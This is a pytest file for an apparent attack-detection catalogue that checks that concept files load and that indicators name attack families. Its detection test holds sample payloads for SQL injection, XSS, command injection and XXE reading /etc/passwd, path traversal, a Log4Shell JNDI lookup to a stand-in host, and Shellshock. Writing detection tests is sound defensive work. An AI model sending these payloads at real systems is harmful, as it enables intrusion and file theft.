import re

import pytest

from alerts.errors import TriageError
from models.concepts.catalogue import DATA, catalogue
from models.concepts.concept import MAX_FILE_BYTES, parse_concept
from models.concepts.indicators import compiled
from models.concepts.prototypes import shipped
from tests.models.concepts.test_indicators import families

VALID = 'name = "x"\ngoal = "g"\nsymptoms = "s"\nevasion = "e"\nindicators = ["abc"]\n'


def test_every_concept_has_its_file_a_reference_and_a_prototype():
    names = tuple(concept.name for concept in catalogue())
    assert len(names) >= 30
    assert names == tuple(path.stem for path in sorted(DATA.glob("*.toml"))) == shipped().names
    for concept in catalogue():
        assert concept.references
        assert all(re.fullmatch(r"T\d{4}(\.\d{3})?|CAPEC-\d+", id_) for id_ in concept.references)


@pytest.mark.parametrize(
    ("content", "family"),
    [
        (b"GET /?id=1%27%20OR%20%271%27=%271 HTTP/1.1", "sql-injection"),
        (b"q=<img src=x onerror=alert(1)>", "xss"),
        (b"ip=192.0.2.1;cat /etc/passwd", "command-injection"),
        (b"GET /..%2f..%2fetc/passwd", "path-traversal"),
        (b"X-Api-Version: ${${lower:j}ndi:ldap://x.example/a}", "log4shell"),
        (b'<!DOCTYPE a [<!ENTITY x SYSTEM "file:///etc/passwd">]>', "xxe"),
        (b'{"id":1,"method":"mining.subscribe"}', "cryptominer"),
        (b"User-Agent: () { :; }; echo", "shellshock"),
    ],
)
def test_well_known_attacks_are_named_without_a_model(content, family):
    assert families(compiled(catalogue()), content) == [family]


@pytest.mark.parametrize(
    "content",
    [
        b"GET /?q=select+a+union+rep+or+drop+by HTTP/1.1\r\nUser-Agent: Mozilla/5.0 (X11)\r\n"
        b"Cookie: a=YQ==; id=7; cat=3\r\nAccept: */*\r\nContent-Length: 0\r\n\r\n",
        b"HTTP/1.1 302 Found\r\nLocation: /\r\nSet-Cookie: s=1; Path=/\r\nSet-Cookie: t=2\r\n"
        b"X-XSS-Protection: 0\r\nContent-Type: text/html\r\n\r\n",
        b"name=Sean+O'Brien&note=tea+and+coffee+(or+juice)",
    ],
)
def test_ordinary_traffic_is_not_named(content):
    assert families(compiled(catalogue()), content) == [None]


def test_a_file_from_a_windows_editor_is_read():
    assert parse_concept(VALID.replace("\n", "\r\n").encode("utf-8-sig")).indicators == ("abc",)


@pytest.mark.parametrize(
    ("document", "complaint"),
    [
        (VALID.replace('goal = "g"\n', ""), "missing required field `goal`"),
        (VALID.replace('"g"', '" "'), "goal is empty"),
        (VALID.replace('["abc"]', '"abc"'), "Expected `array`, got `str` - at `$.indicators`"),
        (VALID.replace('["abc"]', "[]"), "at least one indicator"),
        (VALID.replace("abc", " %20+ "), "so short"),
        (VALID.replace("abc", "a*"), "so short"),
        (VALID.replace('"x"', '"<b>"'), "a name is"),
        (VALID + "indicator = 1", "unknown field `indicator`"),
        ("name = ", "not valid TOML"),
        ("a = " + "[" * 50_000, "not valid TOML"),
        (VALID + "#" * MAX_FILE_BYTES, "at most 128 KiB"),
    ],
    ids=lambda value: value[-30:],
)
def test_a_faulty_concept_is_refused_with_its_cause(document, complaint):
    with pytest.raises(TriageError, match=re.escape(complaint)):
        parse_concept(document.encode())
